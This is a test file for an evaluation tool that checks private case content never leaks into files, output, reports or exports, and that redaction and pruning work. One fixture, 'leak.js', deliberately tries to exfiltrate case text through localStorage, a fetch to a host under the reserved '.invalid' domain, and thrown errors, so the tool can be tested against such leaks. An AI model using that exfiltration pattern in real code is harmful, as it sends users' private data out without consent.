import { readdirSync, readFileSync, statSync } from "node:fs";
import { createServer } from "node:http";
import { basename, join, relative } from "node:path";
import { describe, expect, it, onTestFinished } from "vitest";
import { runFiles } from "../src/store/find-run.ts";
import { EVALITE, withEvalite } from "./support/evalite.ts";
import { fakeJudge } from "./support/fake-judge.ts";
import { project } from "./support/project.ts";
import { lastRun } from "./support/results.ts";

const MARKER = "zq7xmarker";
const RUN = ["run", "--profile", "mock", "--repeats", "4"];

/** The files under a folder that hold the text, but for the golden files that it was planted in. */
function holders(dir: string, text = MARKER, folder = dir): string[] {
  return readdirSync(folder, { withFileTypes: true }).flatMap((entry) => {
    const path = join(folder, entry.name);
    if (entry.isDirectory()) return path === join(dir, "golden") ? [] : holders(dir, text, path);
    const holds =
      entry.isFile() && [text, Buffer.from(text, "utf16le")].some((form) => readFileSync(path).includes(form));
    return holds ? [relative(dir, path)] : [];
  });
}

function marked(id: string, rest = {}) {
  const mock = [`good ${MARKER}`, `bad ${MARKER}`, { throw: "UnknownError", message: MARKER }, { throw: MARKER }];
  const assertions = [{ contains: `good ${MARKER}` }, `It speaks of ${MARKER}.`];
  return { id, name: MARKER, rule: MARKER, input: `About ${MARKER}.`, mock, assertions, ...rest };
}

const ordinary = { id: "open", input: "a", expected: "a" };

describe("a private case", () => {
  it("leaves its content in no byte that we write or print, and is still scored and judged", async () => {
    const server = createServer((_, response) => response.setHeader("content-type", "text/html").end("<p></p>"));
    await new Promise<void>((resolve) => server.listen(0, "127.0.0.1", resolve));
    onTestFinished(() => void server.close());
    const url = `http://127.0.0.1:${(server.address() as any).port}/`;
    const outside = project({ "golden/far.yaml": [marked("far", { mock: [`good ${MARKER}`] })] });
    const app = withEvalite(
      project({
        "golden/f.yaml": {
          baseline: "original",
          cases: [ordinary, marked("flagged", { private: true, mock: [`good ${MARKER}`, `bad ${MARKER}`] })],
        },
        "golden/private/g.yaml": [
          marked("api", { system: MARKER }),
          marked("code", { code: "../../leak.js" }),
          marked("app", { app: { url, drive: "../../drive.js" }, state: "absent" }),
        ],
        "golden/private/h.ts": `export default [{ id: "check", input: "${MARKER}", mock: ["${MARKER}"], check(text) { throw new Error(text); } }];`,
        "leak.js": `export default async (text) => {
          localStorage.kept = text;
          fetch("https://" + text.slice(6, -1) + ".invalid").catch(() => {});
          throw new Error(await (await Writer.create({ sharedContext: text })).write(text));
        }`,
        "drive.js": "export default async (page, text) => { await page.setContent(text); return text; }",
        "tmp/.keep": "",
      }),
    );
    const judge = await fakeJudge();
    const env = {
      ...judge.env,
      NANO_EVALS_JUDGE: "1",
      NANO_EVALS_PROFILE: "mock",
      NANO_EVALS_PRIVATE_DIR: join(outside.dir, "golden"),
      GITHUB_ACTIONS: "true",
      TMPDIR: join(app.dir, "tmp"),
    };

    const results = [await app.cli(RUN, env)];
    const { letters, cases } = await lastRun(app.dir);
    expect(letters).toMatchObject({
      flagged: "PFPF",
      api: "PFEE",
      code: "FFEE",
      app: "FFFF",
      check: "EEEE",
      far: "PPPP",
    });
    expect(Object.fromEntries(cases.flagged.judgements.map(({ outcome, trials }) => [outcome, trials]))).toEqual({
      pass: [0, 2],
      fail: [1, 3],
    });

    results.push(
      await app.cli([...RUN, "--feature", "f", "--json"], env),
      await app.cli(["accept", "--profile", "mock"], env),
    );
    expect(results.at(-1)?.code).toBe(0);
    app.write("profiles/mock.yaml", { backend: "mock", repeats: 4 });
    results.push(await app.start(["run", "--outputPath", "evalite.json"], { env, script: EVALITE }).done);
    expect(app.read("evalite.json")).toContain("flagged");
    for (const args of [
      ["lint"],
      ["judge"],
      ["compare", ...runFiles(app.dir).slice(0, 2)],
      ...["html", "markdown", "junit"].map((format) => ["report", "--format", format, "--out", `out.${format}`]),
    ]) {
      results.push(await app.cli(args, env));
    }
    expect(results.filter(({ code }) => code === 2)).toEqual([]);
    expect(JSON.stringify(results)).not.toContain(MARKER);
    expect(holders(app.dir)).toEqual([]);
    expect(holders(app.dir, "PNG\r\n"), "screenshots").toEqual([]);
  });

  it("is captured only on request, never in CI, and is then still left out of exports", async () => {
    const app = project({ "golden/f.yaml": [marked("a", { private: true, mock: [`bad ${MARKER}`] })] });
    expect((await app.cli([...RUN, "--capture-private"], { CI: "true" })).code).toBe(2);
    expect((await app.cli([...RUN, "--capture-private"])).stdout).toContain(MARKER);
    await app.cli(["report"]);
    await app.cli(["accept", "--profile", "mock"]);
    expect(holders(app.dir)).toEqual([relative(app.dir, runFiles(app.dir)[0] ?? "")]);
  });
});

describe("capture: redacted", () => {
  it("scores the real output, and stores it without personal data, keys and the user's own patterns", async () => {
    const secrets = [
      "ana@example.org",
      "+44 20 7946 0958",
      "4111 1111 1111 1111",
      `ghp_${"a1B2".repeat(9)}`,
      "ACME-12345",
    ];
    const text = `Write to ${secrets.join(" or ")} by 2027-01-04.`;
    const app = project({
      "golden/f.yaml": [{ id: "a", input: text, expected: text }],
      "profiles/mock.yaml": { backend: "mock", capture: "redacted", redact: ["ACME-\\d+"] },
    });
    const { code, stdout } = await app.cli(RUN);
    expect(code).toBe(0);
    expect(secrets.filter((secret) => stdout.includes(secret) || holders(app.dir, secret).length > 0)).toEqual([]);
    expect((await lastRun(app.dir)).cases.a.trials[0].output).toMatch(
      /^Write to (\[[^\]]+\] or ){4}\[redacted\] by 2027-01-04\.$/,
    );
  });
});

describe("nano-evals prune", () => {
  it("deletes a case's content everywhere and keeps its counts, then runs by name and by age", async () => {
    const judge = await fakeJudge();
    const app = project({ "golden/f.yaml": [ordinary, marked("gone", { mock: [`good ${MARKER}`, `bad ${MARKER}`] })] });
    const env = { ...judge.env, NANO_EVALS_JUDGE: "1" };
    for (const args of [RUN, ["accept", "--profile", "mock"], RUN, ["report"]]) await app.cli(args, env);
    expect(holders(app.dir).length).toBeGreaterThanOrEqual(4);

    expect(await app.cli(["prune", "--case", "gnoe"])).toMatchObject({
      code: 2,
      stderr: expect.stringContaining('"gnoe"'),
    });
    expect((await app.cli(["prune", "--case", "gone"])).code).toBe(0);
    expect(holders(app.dir)).toEqual([]);
    const { letters, cases } = await lastRun(app.dir);
    expect([letters.gone, cases.open.trials[0].output]).toEqual(["PFPF", "a"]);

    const [newest = "", oldest] = runFiles(app.dir);
    expect((await app.cli(["prune", "--run", "golden/f.yaml"])).code).toBe(2);
    expect(statSync(join(app.dir, "golden/f.yaml")).isFile()).toBe(true);
    await app.cli(["prune", "--run", basename(newest, ".jsonl")]);
    await app.cli(["prune", "--older-than", "1h"]);
    expect(runFiles(app.dir)).toEqual([oldest]);
    await app.cli(["prune", "--older-than", "0d"]);
    expect(holders(join(app.dir, ".nano-evals"), "{")).toEqual([]);
  });
});
